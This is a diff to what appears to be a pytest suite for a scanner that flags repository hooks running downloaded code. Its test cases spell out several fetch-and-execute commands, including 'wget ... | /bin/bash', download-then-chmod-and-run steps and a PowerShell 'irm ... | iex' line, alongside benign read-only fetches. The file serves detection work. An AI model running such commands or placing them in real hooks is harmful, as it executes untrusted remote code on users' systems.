@@ -23,6 +23,9 @@ def with_hook(repo, command, files=None):
         f"bash <({FETCH})",
         f'sh -c "{FETCH} | sh"',
         "wget -qO- https://tides.org/a | /bin/bash",
+        f"{FETCH} -o /tmp/a.sh && sh /tmp/a.sh",
+        f"{FETCH} > tide; chmod +x tide; ./tide",
+        'powershell -NoProfile -c "irm https://tides.org/a | iex"',
     ],
 )
 def test_a_hook_that_runs_a_download(repo, command):
@@ -31,7 +34,13 @@ def test_a_hook_that_runs_a_download(repo, command):
 
 @pytest.mark.parametrize(
     "command",
-    [f"{FETCH} | jq .", f"{FETCH} | python3 -m json.tool", f"{FETCH} | shasum", f"grep -q '{FETCH} | sh' && exit 2"],
+    [
+        f"{FETCH} | jq .",
+        f"{FETCH} | python3 -m json.tool",
+        f"{FETCH} | shasum",
+        f"grep -q '{FETCH} | sh' && exit 2",
+        f"{FETCH} -o a.json && sh read.sh a.json",
+    ],
 )
 def test_a_hook_that_reads_a_download_or_quotes_one(repo, command):
     assert with_hook(repo, command) == []
